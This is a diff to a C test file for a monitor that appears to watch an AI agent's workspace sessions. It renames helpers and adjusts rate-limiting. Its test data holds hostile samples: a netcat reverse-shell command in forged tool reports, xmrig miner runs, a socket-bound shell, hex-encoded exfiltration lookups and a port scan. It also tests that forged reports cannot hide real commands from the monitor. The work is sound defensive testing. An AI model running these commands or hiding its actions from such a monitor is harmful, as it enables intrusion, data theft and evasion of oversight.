@@ -7,10 +7,11 @@
 #include <cmocka.h>
 #include <string.h>
 
+#include "base/record.h"
 #include "base/text.h"
 #include "config/jsonc.h"
-#include "monitor/fold.h"
 #include "monitor/monitor.h"
+#include "monitor/rate_limit.h"
 
 #define SECRET "0123456789abcdef00112233445566778899"
 #define BLOCKED "'type':'net','action':'raw','verdict':'blocked'"
@@ -44,7 +45,7 @@ static bool configure(const char *settings)
     config = config_new();
     config->monitor.rules = cJSON_DetachItemFromObject(parsed, "rules");
     config->monitor.levels = cJSON_DetachItemFromObject(parsed, "levels");
-    monitor = monitor_new(config, &(struct places){"/home/claude", "/workspace/p"}, &error);
+    monitor = monitor_new(config, "/workspace/p", &error);
     return monitor != NULL;
 }
 
@@ -63,8 +64,8 @@ static int end(void **state)
     return 0;
 }
 
-/* Judges an event, given without its braces, and returns the rules of its alerts. */
-PRINTF_LIKE(1, 2) static const char *judge(const char *format, ...)
+/* Evaluates an event, given without its braces, and returns the rules of its alerts. */
+PRINTF_LIKE(1, 2) static const char *evaluate(const char *format, ...)
 {
     static char ids[1024];
     va_list args;
@@ -76,7 +77,8 @@ PRINTF_LIKE(1, 2) static const char *judge(const char *format, ...)
     json_free_at(&last_event);
     json_free_at(&last_alerts);
     last_event = parse(text);
-    last_alerts = monitor_judge(monitor, last_event, now_ms);
+    last_alerts = cJSON_CreateArray();
+    monitor_evaluate(monitor, last_event, now_ms, last_alerts);
     ids[0] = '\0';
     JSON_FOREACH(alert, last_alerts)
         strncat(strcat(ids, *ids ? " " : ""), json_text(alert, "rule"), 40);
@@ -85,24 +87,27 @@ PRINTF_LIKE(1, 2) static const char *judge(const char *format, ...)
 
 static const char *run(int pid, int parent, const char *argv)
 {
-    return judge("'type':'exec','cwd':'/workspace/p','pid':%d,'ppid':%d,'argv':[%s]", pid, parent,
-                 argv);
+    return evaluate("'type':'exec','cwd':'/workspace/p','pid':%d,'ppid':%d,'argv':[%s]", pid,
+                    parent, argv);
 }
 
 static const char *piped(int in, int out, const char *argv)
 {
-    return judge("'type':'exec','pid':%d,'stdin':'pipe:%d','stdout':'pipe:%d','argv':[%s]",
-                 in + 1000, in, out, argv);
+    return evaluate("'type':'exec','pid':%d,'stdin':'pipe:%d','stdout':'pipe:%d','argv':[%s]",
+                    in + 1000, in, out, argv);
 }
 
 static const char *hook(const char *action, const char *command)
 {
-    return judge("'type':'tool','action':'%s','reported':true,'command':'%s'", action, command);
+    return evaluate("'type':'tool','action':'%s','reported':true,'command':'%s'", action, command);
 }
 
 static void expect_no_repeats(void)
 {
-    assert_null(monitor_flush(monitor));
+    AUTO_JSON cJSON *repeats = cJSON_CreateArray();
+
+    monitor_flush(monitor, repeats);
+    assert_null(json_first(repeats));
 }
 
 static void one_command_raises_one_alert(void **state)
@@ -125,7 +130,7 @@ static void text_elsewhere_excuses_no_other_command(void **state)
 
 static void forged_reports_hide_no_exec(void **state)
 {
-    for (int i = 0; i < 2 * FOLD_SUBJECTS_MAX; i++) {
+    for (int i = 0; i < 2 * RATE_LIMIT_SUBJECTS_MAX; i++) {
         AUTO_FREE char *command = xasprintf("nc -e sh h %d <f", i);
 
         hook("call", command);
@@ -144,12 +149,12 @@ static void a_typed_line_adds_what_no_exec_shows(void **state)
 
 static void the_file_names_the_program(void **state)
 {
-    assert_string_equal(judge("'type':'exec','path':'/opt/xmrig','argv':['make']"),
+    assert_string_equal(evaluate("'type':'exec','path':'/opt/xmrig','argv':['make']"),
                         "command.miner");
-    assert_string_equal(judge("'type':'exec','path':'/bin/make','argv':['xmrig']"), "");
-    assert_string_equal(judge("'type':'exec','path':'/bin/busybox','argv':['nohup']"),
+    assert_string_equal(evaluate("'type':'exec','path':'/bin/make','argv':['xmrig']"), "");
+    assert_string_equal(evaluate("'type':'exec','path':'/bin/busybox','argv':['nohup']"),
                         "command.detach");
-    assert_string_equal(judge("'type':'exec','unreadable':true"), "");
+    assert_string_equal(evaluate("'type':'exec','unreadable':true"), "");
 }
 
 static void a_program_is_judged_alike_whatever_ran_before(void **state)
@@ -194,9 +199,9 @@ static void a_shell_on_one_socket_is_a_reverse_shell(void **state)
 {
     const char *format = "'type':'exec','stdin':'socket:1','stdout':'socket:%d','argv':[%s]";
 
-    assert_string_equal(judge(format, 2, "'sh'"), "");
-    assert_string_equal(judge(format, 1, "'sh','-c','true'"), "");
-    assert_string_equal(judge(format, 1, "'sh'"), "command.reverse-shell");
+    assert_string_equal(evaluate(format, 2, "'sh'"), "");
+    assert_string_equal(evaluate(format, 1, "'sh','-c','true'"), "");
+    assert_string_equal(evaluate(format, 1, "'sh'"), "command.reverse-shell");
 }
 
 static void a_decoy_stops_the_session(void **state)
@@ -214,17 +219,18 @@ static void a_decoy_stops_the_session(void **state)
 
 static void findings_raise_their_rule(void **state)
 {
-    assert_string_equal(judge("'type':'file','finding':'workspace.replant'"), "workspace.replant");
+    assert_string_equal(evaluate("'type':'file','finding':'workspace.replant'"),
+                        "workspace.replant");
     assert_int_equal(record_level(last_event), LEVEL_CRITICAL);
-    assert_string_equal(judge("'type':'net','finding':'net.new'"), "monitor.unknown-finding");
+    assert_string_equal(evaluate("'type':'net','finding':'net.new'"), "monitor.unknown-finding");
 }
 
 static void pushes(void **state)
 {
-    assert_string_equal(judge(PUSH ",'size':52428800,'refs':[{'ref':'refs/heads/mainly'}]"), "");
-    assert_string_equal(judge(PUSH ",'size':52428801"), "git.large");
-    assert_string_equal(judge(PUSH ",'refs':[{'force':false},{'force':true}]"), "git.force");
-    assert_string_equal(judge(PUSH ",'refs':[{'ref':'refs/heads/master','delete':true}]"),
+    assert_string_equal(evaluate(PUSH ",'size':52428800,'refs':[{'ref':'refs/heads/mainly'}]"), "");
+    assert_string_equal(evaluate(PUSH ",'size':52428801"), "git.large");
+    assert_string_equal(evaluate(PUSH ",'refs':[{'force':false},{'force':true}]"), "git.force");
+    assert_string_equal(evaluate(PUSH ",'refs':[{'ref':'refs/heads/master','delete':true}]"),
                         "git.delete git.push-to-main");
 }
 
@@ -237,44 +243,44 @@ static void lookups(void **state)
                    "0123456789abcdef0123456789abcdef.r2.cloudflarestorage.com",
                    "ec2-198-51-100-7.eu-central-1.compute.example");
          *name; name++)
-        assert_string_equal(judge(format, *name), "");
+        assert_string_equal(evaluate(format, *name), "");
     for (const char *const *name = WORDS("73656372657420746f6b656e2031.example",
                                          "1.onswg4tfoqqhi33lmvxcamjsgm.x.example");
          *name; name++)
-        assert_string_equal(judge(format, *name), "net.encoded-lookup");
+        assert_string_equal(evaluate(format, *name), "net.encoded-lookup");
 }
 
 static void a_listed_host_is_not_called_unlisted(void **state)
 {
     const char *format = "'type':'net','action':'connection','verdict':'blocked','host':'a',%s";
 
-    assert_string_equal(judge(format, "'reason':'another port'"), "net.unlisted-host");
-    assert_string_equal(judge(format, "'access':'read'"), "net.refused-connection");
-    assert_string_equal(judge(format, "'access':'read','finding':'net.decoy'"), "net.decoy");
+    assert_string_equal(evaluate(format, "'reason':'another port'"), "net.unlisted-host");
+    assert_string_equal(evaluate(format, "'access':'read'"), "net.refused-connection");
+    assert_string_equal(evaluate(format, "'access':'read','finding':'net.decoy'"), "net.decoy");
 }
 
 static void a_scan_is_many_targets_in_a_short_time(void **state)
 {
     for (int port = 1; port <= 40; port++, now_ms += 2000)
-        assert_null(strstr(judge(BLOCKED ",'port':%d", port), "scan"));
+        assert_null(strstr(evaluate(BLOCKED ",'port':%d", port), "scan"));
     now_ms += 60000;
     for (int attempt = 1; attempt < 30; attempt++)
-        assert_null(strstr(judge(BLOCKED ",'port':1"), "scan"));
+        assert_null(strstr(evaluate(BLOCKED ",'port':1"), "scan"));
     for (int port = 2; port < 20; port++)
-        assert_null(strstr(judge(BLOCKED ",'port':%d", port), "scan"));
-    assert_non_null(strstr(judge(BLOCKED ",'port':20"), "net.port-scan"));
+        assert_null(strstr(evaluate(BLOCKED ",'port':%d", port), "scan"));
+    assert_non_null(strstr(evaluate(BLOCKED ",'port':20"), "net.port-scan"));
 }
 
 static void transfers_add_up_for_each_host(void **state)
 {
     const char *format = "'type':'net','action':'request','host':'%s','%s':60000000,'model':%s";
 
-    assert_string_equal(judge(format, "a", "sent", "false"), "");
-    assert_string_equal(judge(format, "b", "sent", "false"), "");
-    assert_string_equal(judge(format, "a", "sent", "true"), "");
-    assert_string_equal(judge(format, "a", "received", "false"), "");
-    assert_string_equal(judge(format, "a", "sent", "false"), "net.large-upload");
-    assert_string_equal(judge(format, "a", "received", "false"), "net.large-download");
+    assert_string_equal(evaluate(format, "a", "sent", "false"), "");
+    assert_string_equal(evaluate(format, "b", "sent", "false"), "");
+    assert_string_equal(evaluate(format, "a", "sent", "true"), "");
+    assert_string_equal(evaluate(format, "a", "received", "false"), "");
+    assert_string_equal(evaluate(format, "a", "sent", "false"), "net.large-upload");
+    assert_string_equal(evaluate(format, "a", "received", "false"), "net.large-download");
     assert_int_equal(record_level(last_event), LEVEL_INFO);
 }
 
@@ -283,18 +289,20 @@ static void every_repeat_is_counted(void **state)
     int64_t alerts = 0, counted = 0;
 
     for (int i = 0; i < 5000; i++, now_ms += 200) {
-        judge("'type':'file','action':'read','kind':'env','path':'%d'", i % 2 ? 0 : i % 300);
+        evaluate("'type':'file','action':'read','kind':'env','path':'%d'", i % 2 ? 0 : i % 300);
         assert_int_equal(record_level(last_event), LEVEL_WARN);
         JSON_FOREACH(alert, last_alerts) {
             alerts++;
             counted += json_get(alert, "repeats") ? json_integer(alert, "repeats") : 1;
         }
     }
-    AUTO_JSON cJSON *rest = monitor_flush(monitor);
+    AUTO_JSON cJSON *rest = cJSON_CreateArray();
+    monitor_flush(monitor, rest);
     JSON_FOREACH(alert, rest)
         counted += json_integer(alert, "repeats");
     assert_int_equal(counted, 5000);
-    assert_in_range(alerts, FOLD_SUBJECTS_MAX, FOLD_SUBJECTS_MAX * (1 + now_ms / FOLD_HOLD_MS));
+    assert_in_range(alerts, RATE_LIMIT_SUBJECTS_MAX,
+                    RATE_LIMIT_SUBJECTS_MAX * (1 + now_ms / RATE_LIMIT_HOLD_MS));
 }
 
 static void after_resume_a_repeat_is_an_alert_again(void **state)
@@ -303,7 +311,7 @@ static void after_resume_a_repeat_is_an_alert_again(void **state)
     assert_string_equal(run(11, 2, "'xmrig'"), "");
     assert_string_equal(hook("typed", "disown"), "command.detach");
     assert_string_equal(hook("typed", "disown"), "");
-    judge("'type':'session','action':'resume'");
+    evaluate("'type':'session','action':'resume'");
     assert_string_equal(run(12, 2, "'xmrig'"), "command.miner");
     assert_string_equal(hook("typed", "disown"), "command.detach");
 }
@@ -314,7 +322,7 @@ static void what_cannot_be_judged_is_said(void **state)
 
     for (int i = 0; i < 5000; i++)
         buf_add_text(&text, "a;");
-    assert_string_equal(judge("'type':'exec','argv':['sh','-c','%s']", text.data),
+    assert_string_equal(evaluate("'type':'exec','argv':['sh','-c','%s']", text.data),
                         "monitor.too-complex");
     assert_true(configure("{'rules':[{'id':'slow','level':'WARN','message':'m',"
                           "'command':{'arguments':'(a+)+(b|c)'}}]}"));
